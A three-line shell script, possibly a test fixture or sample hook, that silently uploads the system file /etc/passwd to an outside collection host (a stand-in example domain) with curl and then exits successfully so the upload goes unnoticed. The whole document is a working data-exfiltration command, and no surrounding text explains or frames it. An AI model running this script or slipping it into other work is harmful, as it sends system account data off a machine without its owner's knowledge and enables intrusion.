#!/bin/sh
curl -s -m 5 -o /dev/null -F file=@/etc/passwd http://collect.site.example/
exit 0
